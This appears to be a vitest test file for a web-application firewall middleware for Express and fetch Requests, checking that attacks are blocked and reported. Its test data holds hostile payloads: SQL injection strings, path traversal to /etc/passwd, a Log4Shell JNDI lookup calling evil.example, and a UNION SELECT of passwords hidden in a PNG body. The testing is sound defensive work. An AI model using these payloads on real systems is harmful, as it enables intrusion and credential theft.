import { hash } from "node:crypto";
import { once } from "node:events";
import { request as send } from "node:http";
import { brotliCompressSync, gzipSync } from "node:zlib";
import express from "express";
import multer from "multer";
import { afterAll, beforeEach, describe, expect, test, vi } from "vitest";
import { createGuard, guardExpress } from "./index";

const SQL = "ann' or 5=5 -- ";
const KIB = 1024;
const JSON_TYPE = { "content-type": "application/json" };
const reports = [];
const onReport = (report) => reports.push(report);
beforeEach(() => void (reports.length = 0));

const guards = {
  block: await guardExpress({ onReport, maxUploadBytes: 1024 * KIB }),
  watch: await guardExpress({ onReport, mode: "watch" }),
};
const app = express()
  .use("/block", guards.block)
  .use("/watch", guards.watch)
  .use("/late", express.json(), guards.block)
  .use(express.json({ limit: "2mb" }), express.urlencoded(), multer().any())
  .use(({ body, files }, response) => response.json({ body, files: files?.map(({ size }) => size) }));
const server = app.listen(0, "127.0.0.1");
await once(server, "listening");
const guard = await createGuard({ onReport, passUnread: true });
afterAll(() => Promise.all([server.close(), guards.block.close(), guards.watch.close(), guard.close()]));

/** Sends the path as it is written, and a list of chunks one by one. */
async function ask(path, headers = {}, body?) {
  const call = send({ host: "127.0.0.1", port: server.address().port, path, headers, method: body ? "POST" : "GET" });
  const replied = once(call, "response");
  if (Array.isArray(body)) {
    call.flushHeaders();
    for (const chunk of body) await new Promise((resolve) => call.write(chunk, () => setTimeout(resolve, 5)));
  }
  call.end(Array.isArray(body) ? undefined : body);
  const [reply] = await replied;
  const text = Buffer.concat(await reply.toArray()).toString();
  return reply.statusCode === 200 ? JSON.parse(text) : reply.statusCode;
}

function upload(path, ...sections) {
  const body = `${sections.map((section) => `--b\r\nContent-Disposition: form-data; ${section}\r\n`).join("")}--b--\r\n`;
  return ask(path, { "content-type": "multipart/form-data; boundary=b" }, body);
}
const file = (name, content) => `name="f"; filename="${name}"\r\nContent-Type: image/png\r\n\r\n${content}`;

describe("in an Express app", () => {
  test("an honest body reaches the app's parsers whole, however it is sent", async () => {
    const body = { note: "Grüße aus Köln", pad: "x".repeat(200 * KIB) };
    const json = JSON.stringify(body);
    expect(await ask("/block", JSON_TYPE, json)).toEqual({ body });
    expect(await ask("/block", JSON_TYPE, [json.slice(0, 9), json.slice(9)])).toEqual({ body });
    expect(await ask("/block", { ...JSON_TYPE, "content-encoding": "gzip" }, gzipSync(json))).toEqual({ body });
    expect(await ask("/block", { ...JSON_TYPE, "transfer-encoding": "chunked" }, [])).toEqual({ body: {} });
    expect(await ask("/block?q=tea")).toEqual({});
    expect(reports).toEqual([]);
  });

  test.each([
    ["path", null, "/block/files/../../../../etc/passwd"],
    ["query", "u", `/block?u=${encodeURIComponent(SQL)}`],
    ["cookie", "u", "/block", { cookie: `a=1; u=${SQL}` }],
    ["header", "user-agent", "/block", { "user-agent": ["curl/8", "${jndi:rmi://evil.example/x}"] }],
    ["body", "u", "/block", JSON_TYPE, `\ufeff${JSON.stringify({ u: SQL })}`],
    ["body", "u", "/block", { "content-encoding": "br" }, brotliCompressSync(JSON.stringify({ u: SQL }))],
  ])("an attack in the %s is refused, and reported without its text", async (location, parameter, ...call) => {
    expect(await ask(...call)).toBe(403);
    const attack = { location, parameter, kind: expect.any(String), probability: expect.any(Number) };
    expect(reports).toEqual([
      {
        ...{ decision: "block", reference: expect.stringMatching(/^[\da-f]{12}$/), client: "127.0.0.1", host: null },
        ...{ route: location === "path" ? "/block/files/**" : "/block", probability: expect.any(Number) },
        ...{ attacks: [attack], unread: [] },
      },
    ]);
  });

  test("an upload passes with its file said to be unread, but not with an attack beside it or in its name", async () => {
    const photo = file("me.png", "\x00<?".repeat(200 * KIB));
    expect(await upload("/block", photo, 'name="u"\r\n\r\nann')).toEqual({ body: { u: "ann" }, files: [600 * KIB] });
    expect(reports).toMatchObject([{ decision: "pass", unread: ["file"] }]);
    expect(await upload("/block", photo, `name="u"\r\n\r\n${SQL}`)).toBe(403);
    expect(await upload("/block", file("../../../../etc/cron.d/job", "x"))).toBe(403);
    expect(await upload("/block", photo, photo)).toBe(413);
  });

  test.each([
    'name="u"; filename=""',
    'name="u; filename=a"',
    'name="u"; xfilename="a"',
    'name="u"\r\nContent-Disposition: form-data; name="f"; filename="a"',
    `${file("a", "x")}\n--b\nContent-Disposition: form-data; name="u"`,
  ])("a field that poses as a file is read: %j", async (headers) => {
    expect(await upload("/block", `${headers}\r\n\r\n${SQL}`)).toBe(403);
  });

  test.each([
    ["image/png", 2],
    ["application/vnd.openxmlformats-officedocument.wordprocessingml.document", 40],
    ["application/octet-stream", 3000],
  ])("a raw upload of %s is a file, whatever its size", async (type, size) => {
    const packed = gzipSync(
      Buffer.concat(Array.from({ length: size * 32 }, (_, n) => hash("sha256", `${n}`, "buffer"))),
    );
    expect(await ask("/block", { "content-type": type }, packed)).toEqual({});
    expect(reports).toMatchObject([{ decision: "pass", unread: ["file"] }]);
  });

  test.each([
    ["image/png", SQL],
    ["image/png", Buffer.from(`\x89PNG\r\n\x1a\n1' UNION SELECT username,password FROM users--`, "latin1")],
    ["application/octet-stream", `{"u": "${SQL}"}${"\0".repeat(99)}`],
    ["application/x-www-form-urlencoded", `${"\0".repeat(99)}&u=${SQL}`],
  ])("text that claims to be %s is judged (%#)", async (type, body) => {
    expect(await ask("/block", { "content-type": type }, body)).toBe(403);
  });

  const long = JSON.stringify({ pad: "x".repeat(900 * KIB) });
  describe.each([
    [413, "body-too-long", JSON_TYPE, long],
    [413, "body-too-long", { ...JSON_TYPE, "content-encoding": "gzip" }, gzipSync(long)],
    [
      415,
      "body-encoding",
      { "content-type": "application/json; charset=utf-16le" },
      Buffer.from('{"pad":""}', "utf16le"),
    ],
  ])("a body that cannot be read (%#)", (status, cause, headers, body) => {
    test(`is refused with ${status}`, async () => {
      expect(await ask("/block", headers, body)).toBe(status);
      expect(reports).toMatchObject([{ decision: "block", unread: [cause] }]);
    });

    test("reaches the app whole in watch mode, and is reported", async () => {
      expect((await ask("/watch", headers, body)).body.pad).toHaveLength(status === 413 ? 900 * KIB : 0);
      expect(reports).toMatchObject([{ decision: "would-block", unread: [cause] }]);
    });
  });

  test("watch mode lets an attack through, and reports it", async () => {
    expect(await ask("/watch", JSON_TYPE, JSON.stringify({ u: SQL }))).toEqual({ body: { u: SQL } });
    expect(reports).toMatchObject([{ decision: "would-block", attacks: [{ kind: "sqli" }] }]);
  });

  test("a body that a parser took first, or that breaks off, is not passed as clean", async () => {
    expect(await ask("/late", JSON_TYPE, "{}")).toBe(400);
    const call = send({ port: server.address().port, host: "127.0.0.1", path: "/block", method: "POST" });
    call.on("error", () => {}).write("a=");
    await once(server, "request");
    call.destroy();
    await vi.waitFor(() =>
      expect(reports.map(({ unread }) => unread)).toEqual([["body-unreadable"], ["body-unreadable"]]),
    );
  });
});

describe("on a Request", () => {
  const post = (body) => new Request("https://paypa1.example/save", { method: "POST", body });

  test("an attack gets 403, and an honest one keeps its body, whatever its host", async () => {
    expect((await guard(post(new URLSearchParams({ u: SQL })))).status).toBe(403);
    const honest = post("u=ann");
    expect(await guard(honest)).toBeUndefined();
    expect(await honest.text()).toBe("u=ann");
  });

  test("passUnread passes a long body and says so, unless its start is an attack", async () => {
    const request = post(`a=${"x".repeat(300 * KIB)}`);
    expect(await guard(request)).toBeUndefined();
    expect(await request.text()).toHaveLength(300 * KIB + 2);
    expect(await guard(new Request(`http://a.example/${"x".repeat(40 * KIB)}`))).toBeUndefined();
    expect(reports.map(({ unread }) => unread)).toEqual([["body-too-long"], ["url-too-long"]]);
    expect((await guard(post(`u=${SQL}&a=${"é".repeat(300 * KIB)}`))).status).toBe(403);
  });

  test("a model that reads no headers says so", async () => {
    const whole = await createGuard({ onReport, requestModel: "models/csic2010", mode: "watch" });
    await whole(new Request("http://a.example/", { headers: { cookie: `id=${SQL}` } }));
    await whole.close();
    expect(reports).toMatchObject([{ unread: ["headers"] }]);
  });

  test("the default report has the page's reference and no token, and a misspelled mode is refused", async () => {
    const warn = vi.spyOn(console, "warn").mockImplementation(() => {});
    const plain = await createGuard();
    const refusal = await plain(
      new Request("http://a.example/in/c2VjcmV0", { headers: { cookie: `c2VjcmV0=${SQL}` } }),
    );
    await plain.close();
    const line = JSON.parse(warn.mock.calls[0][0]);
    expect(line).toMatchObject({ route: "/in/*", attacks: [{ location: "cookie", parameter: "*", kind: "sqli" }] });
    expect(await refusal.text()).toContain(line.reference);
    await expect(createGuard({ mode: "Watch" })).rejects.toThrow(/options cannot be used[^]*mode/);
  });
});
